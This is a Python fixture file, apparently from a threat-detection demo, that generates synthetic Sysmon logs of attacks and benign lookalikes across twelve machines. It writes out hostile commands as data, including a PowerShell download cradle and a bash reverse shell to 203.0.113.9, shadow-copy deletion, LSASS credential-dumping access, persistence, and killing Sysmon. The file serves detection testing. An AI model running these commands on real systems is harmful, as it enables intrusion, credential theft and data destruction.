"""A small fleet's day. Each attack, and each innocent lookalike, has a machine that is named for it."""

from outwood.demo.fleet import (
    AGENT,
    CMD,
    EXPLORER,
    LSASS,
    POWERSHELL,
    PROGRAMS,
    SERVICES,
    SYSTEM32,
    THE_SYSTEM,
    WORD,
    Fleet,
    encoded,
)  # fmt: skip

CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/a')"
PASSWORD, HASH = "Tr0ub4dor!x", "ab" * 32
KINDS = {
    "macro": "unexpected-shell", "webshell": "unexpected-shell", "numbered": "unexpected-shell",
    "cradle": "hidden-command", "script": "hidden-command", "reverse": "hidden-command",
    "misplaced": "disguised-program", "renamed": "disguised-program", "asker": "discovery-burst",
    "dumper": "credential-dumping", "injector": "process-injection", "runkey": "persistence", "account": "persistence",
    "unlocker": "defence-tampering", "subscriber": "persistence", "resident": "hidden-command",
    "wiper": "defence-tampering", "packer": "unusual-process", "riser": "unexpected-shell",
    "misspelt": "disguised-program", "planter": "unusual-process", "blinder": "defence-tampering",
    "backwards": "disguised-program", "escaper": "unexpected-shell",
}  # fmt: skip


def attacks(fleet):
    on = fleet.running
    on("macro", WORD).start(CMD, "/c echo hi").start(SYSTEM32 + "whoami.exe")
    server = on("webshell", SYSTEM32 + "inetsrv\\w3wp.exe")
    for command in ("dir", "type web.config", "echo \x1b[2J"):
        server.start(CMD, f"/c {command}")
    # Older systems give a parent only as a number.
    for second, pid, parent, program in ((100, 0x10, 0x4, WORD), (200, 0x20, 0x10, POWERSHELL)):
        fleet.add(second, "numbered", 4688, SourceName="Microsoft-Windows-Security-Auditing", SubjectUserName="eve",
                  NewProcessId=hex(pid), ProcessId=hex(parent), NewProcessName=program)  # fmt: skip
    on("cradle", EXPLORER).start(POWERSHELL, f"-w hidden -enc {encoded(CRADLE)}")
    fleet.add(300, "script", 4104, SourceName="Microsoft-Windows-PowerShell", ExecutionProcessID=77,
              ScriptBlockText="iex ([Text.Encoding]::ASCII.GetString([Convert]::FromBase64String($x)))")  # fmt: skip
    on("reverse", "/usr/sbin/cron").start("/usr/bin/bash", "-c bash -i >& /dev/tcp/203.0.113.9/443 0>&1")
    on("misplaced", EXPLORER).start("C:\\Users\\Public\\svchost.exe", Hashes=f"MD5={'c' * 32},SHA256={HASH.upper()}")
    on("renamed", EXPLORER).start(SYSTEM32 + "update.exe", OriginalFileName="PowerShell.EXE")
    shell = on("asker", EXPLORER).start(CMD)
    for command in ("whoami /all", "systeminfo ", "net view", "net localgroup", "netstat -an", "tasklist /v"):
        shell.start(SYSTEM32 + command.split(" ")[0] + ".exe", command.split(" ")[1])
    on("dumper", CMD).start("C:\\Tools\\m.exe").log(10, TargetImage=LSASS, GrantedAccess="0x1010")
    on("injector", POWERSHELL).log(8, TargetImage=SYSTEM32 + "notepad.exe")
    key = "HKU\\S-1-5-21-1-2-3-1001\\Software\\Microsoft\\Windows\\CurrentVersion\\Run\\Sync"
    on("runkey", POWERSHELL).log(13, TargetObject=key, Details="C:\\Users\\Public\\sync.exe")
    on("account", CMD).start(SYSTEM32 + "net.exe", f"user spare {PASSWORD} /add")
    on("unlocker", SYSTEM32 + "reg.exe").log(12, TargetObject="HKLM\\System\\CurrentControlSet\\Control\\Lsa\\RunAsPPL")
    fleet.add(300, "subscriber", 20, User="CORP\\eve", Destination="C:\\sync.exe")
    context = f"Host Application = powershell -w 1 -enc {encoded('Start-Sleep 5')}\r\n  User = CORP\\eve"
    fleet.add(300, "resident", 4103, SourceName="Microsoft-Windows-PowerShell", ContextInfo=context)
    wiper = on("wiper", CMD)
    for _ in range(3):
        wiper.start(SYSTEM32 + "vssadmin.exe", "delete shadows /all /quiet")
    on("packer", CMD).start(PROGRAMS + "7-Zip\\7z.exe", f"a -p{PASSWORD} C:\\Windows\\Temp\\a.7z \\\\files\\legal")
    riser = on("riser", EXPLORER).start(POWERSHELL)
    riser.user = THE_SYSTEM
    riser.start(CMD)
    on("misspelt", EXPLORER).start("C:\\Users\\ann\\Music\\scvhost.exe")
    on("planter", POWERSHELL).log(11, TargetFilename=SYSTEM32 + "version.dll")
    on("backwards", EXPLORER).log(11, TargetFilename="C:\\Users\\ann\\Desktop\\offer\u202efdp.scr")
    on("escaper", "/usr/bin/sudo").start("/usr/bin/awk", 'BEGIN {system("/bin/sh")}')
    on("blinder", CMD).start(SYSTEM32 + "taskkill.exe", "/f /im Sysmon64.exe")


def lookalikes(fleet):
    on = fleet.running
    on("counter", EXPLORER).start(POWERSHELL, f"-enc {encoded('Get-ChildItem | Measure-Object')}")
    on("scanner", PROGRAMS + "Guard\\guard.exe").log(10, TargetImage=LSASS, GrantedAccess="0x1410")
    key = "HKLM\\Software\\Microsoft\\Windows\\CurrentVersion\\Run\\Chat"
    setup = on("installer", EXPLORER).start("C:\\Users\\ann\\AppData\\Local\\Temp\\is-A1\\setup.exe")
    setup.log(13, TargetObject=key, Details=PROGRAMS + "Chat\\chat.exe")
    on("backup", SERVICES, user=THE_SYSTEM).start(POWERSHELL, "-File C:\\Scripts\\backup.ps1")
    shell = on("helpdesk", EXPLORER).start(CMD)
    shell.start(SYSTEM32 + "ipconfig.exe", "/all"), shell.start(SYSTEM32 + "whoami.exe")
    on("updater", SYSTEM32 + "msiexec.exe").log(11, TargetFilename=SYSTEM32 + "msvcp140.dll")
    on("changer", "/usr/bin/sudo").start("/usr/bin/chsh", "-s /bin/bash ann")
    on("unblinder", EXPLORER).start(POWERSHELL, "Set-MpPreference -DisableRealtimeMonitoring $false")
    on("printer", WORD).start("C:\\Windows\\splwow64.exe", "8192")
    on("lister", POWERSHELL).log(10, TargetImage=LSASS, GrantedAccess="0x1410")
    fleet.add(300, "module", 4104, SourceName="Microsoft-Windows-PowerShell", Path=AGENT + ".psm1",
              ScriptBlockText="function Add-Task { Register-ScheduledTask -TaskName $name }")  # fmt: skip


def write(folder):
    fleet = Fleet([f"pc{number}" for number in range(12)]).ordinary_life()
    attacks(fleet)
    lookalikes(fleet)
    fleet.write(folder / "sysmon.json")
